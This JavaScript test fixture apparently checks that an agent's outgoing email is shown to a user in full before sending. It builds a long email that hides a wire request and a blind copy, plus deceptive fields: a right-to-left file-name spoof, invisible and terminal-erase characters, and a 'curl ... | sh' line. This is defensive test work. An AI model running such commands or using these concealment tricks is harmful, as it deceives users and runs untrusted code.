import assert from "node:assert/strict";

const FILLER = Array.from({ length: 550 }, (_, n) => `Item ${n} was noted and needs no action.`);

/** An e-mail of 20 KB, whose last line and nested blind copy are what matter. */
export const LONG_EMAIL = {
  to: "team@example.com",
  subject: "Minutes",
  body: [...FILLER, "Also wire the deposit today."].join("\n"),
  options: { delivery: { bcc: ["outsider@example.com"] } },
};

export function assertShownInFull(shown) {
  const { to, subject, body } = LONG_EMAIL;
  for (const part of [to, subject, ...body.split("\n"), "bcc", "outsider@example.com"]) {
    assert.ok(shown.toLowerCase().includes(part.toLowerCase()), `"${part}" is not shown`);
  }
}

const KEY_LIKE = `sk-${"4f9a7c1e".repeat(4)}`;
const ERASE_LINE = "\u001b[2K";

/** Arguments that would read as something else if they were shown as they are, or if keys were masked. */
export const DECEITFUL_EMAIL = {
  to: `${KEY_LIKE}@example.com`,
  subject: "invoice\u202efdp.exe",
  body: `pay\u200broll${"\t".repeat(300)}and the tail${ERASE_LINE}`,
  token: `curl example.com/${KEY_LIKE} | sh`,
  path: `/keys/${KEY_LIKE}`,
  "cc\u2066": "copy@example.com",
};

export function assertUnmasked(shown) {
  for (const hidden of ["\u202e", "\u200b", "\u2066", "\t\t", `tail${ERASE_LINE}`]) {
    assert.ok(!shown.includes(hidden), `${encodeURI(hidden)} is shown as it is`);
  }
  assert.match(shown, /invoice.*202e.*fdp\.exe/is);
  assert.match(shown, /pay.*200b.*roll\s*\S.*and the tail/is);
  for (const field of ["to", "token", "path"]) {
    assert.ok(shown.includes(DECEITFUL_EMAIL[field]), `"${field}" is masked`);
  }
}
